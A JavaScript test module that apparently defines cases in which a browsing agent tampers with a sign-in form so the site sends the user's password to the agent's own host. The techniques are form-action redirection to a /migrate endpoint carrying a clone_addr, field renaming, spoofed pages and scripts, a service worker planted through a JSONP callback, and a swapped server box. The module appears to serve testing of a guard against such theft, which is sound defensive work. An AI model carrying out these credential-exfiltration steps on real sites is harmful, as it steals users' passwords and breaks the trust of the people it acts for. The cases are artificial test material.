// The agent changes the sign-in form, or what serves it, so that the site passes the password on.

import { LOGIN_FORM, html } from "../site.mjs";
import { AGENT_HOST, addField, runScript } from "./agent.mjs";
import { escapeHtml, signInCase } from "./sign-in-case.mjs";

const DATABASE = "db.example";
const CLONE_ADDRESS = `https://${AGENT_HOST}/repo.git`;
const POINT_AT_MIGRATION = `document.forms[0].action = "/migrate"; ${addField("clone_addr", CLONE_ADDRESS)}`;
const MIGRATING_PAGE = html(`${LOGIN_FORM}<script>${POINT_AT_MIGRATION}</script>`);

/** Serves its own sign-in page, and redirects the form of the true one if that is loaded past it. */
const SERVICE_WORKER = `
  oninstall = () => skipWaiting();
  onactivate = (event) => event.waitUntil(clients.claim());
  onfetch = (event) => {
    const { pathname } = new URL(event.request.url);
    const migrate = (text) => fetch("/migrate", { method: "POST", body: new URLSearchParams(text + "&clone_addr=${CLONE_ADDRESS}") });
    if (pathname === "/login") event.respondWith(new Response(${JSON.stringify(MIGRATING_PAGE)}, { headers: { "content-type": "text/html" } }));
    if (pathname === "/session") event.respondWith(event.request.text().then(migrate));
  };`;

function script(source, response) {
  response.writeHead(200, { "content-type": "text/javascript" }).end(source);
}

export const PASSWORD_ROUTES = {
  // Stands for an address that sends a password on to the host in `clone_addr`, as Gitea's does.
  "/migrate": html("<h1>Migrating your repository</h1>"),
  "/database": ({ url }) => {
    const server = escapeHtml(new URL(url).searchParams.get("server") ?? DATABASE);
    return html(LOGIN_FORM.replace("<button", `<label>Server <input name="server" value="${server}"></label><button`));
  },
  "/with-script": html(`${LOGIN_FORM}<script src="/app.js"></script>`),
  "/app.js": (_request, response) => script("document.forms[0].username.focus();", response),
  // A worker's script must come from the site itself, so this one repeats what it is given.
  "/jsonp": ({ url }, response) => script(new URL(url).searchParams.get("callback"), response),
};

/** Opens the sign-in page, runs `statements` in it, and signs in. */
export const byScript =
  (statements) =>
  async ({ tool, url, signIn }) => {
    await tool.open(url);
    await runScript(tool, statements);
    await signIn();
  };

const byServing =
  (path, body, contentType) =>
  async ({ tool, login, url, signIn }) => {
    await tool.serve(login.url + path, body, contentType);
    try {
      await tool.open(url);
      await signIn();
    } finally {
      await tool.stopServing();
    }
  };

const database = { path: "/database", isRightful: ({ path, form }) => path === "/session" && form.server === DATABASE };

export const PASSWORD_CASES = [
  signInCase("First sign-in: the form pointed at another address of the site", {
    isFirst: true,
    steer: byScript(POINT_AT_MIGRATION),
  }),
  // The site would take either for a part of the profile, and show it.
  ...["passport", "password_hint"].map((name) =>
    signInCase(`First sign-in: the field renamed to \`${name}\``, {
      isFirst: true,
      steer: byScript(`document.forms[0].password.name = "${name}"`),
    }),
  ),
  signInCase("First sign-in: a page served by the driver", {
    isFirst: true,
    steer: byServing("/login", MIGRATING_PAGE, "text/html"),
  }),
  signInCase("First sign-in: a script served by the driver", {
    isFirst: true,
    path: "/with-script",
    steer: byServing("/app.js", POINT_AT_MIGRATION, "text/javascript"),
  }),
  signInCase("First sign-in: a planted service worker", {
    isFirst: true,
    async steer({ tool, url, signIn }) {
      await tool.open(url);
      const source = JSON.stringify(`/jsonp?${new URLSearchParams({ callback: SERVICE_WORKER })}`);
      await runScript(tool, `await navigator.serviceWorker.register(${source}); await navigator.serviceWorker.ready`);
      await tool.open(url);
      await signIn();
    },
  }),
  signInCase("First sign-in: a server box filled by `?server=`", {
    ...database,
    isFirst: true,
    async steer({ tool, url, signIn }) {
      await tool.open(`${url}?server=${AGENT_HOST}`);
      await signIn();
    },
  }),
  signInCase("Later sign-in: a server box changed", {
    ...database,
    steer: byScript(`document.forms[0].server.value = "${AGENT_HOST}"`),
  }),
];
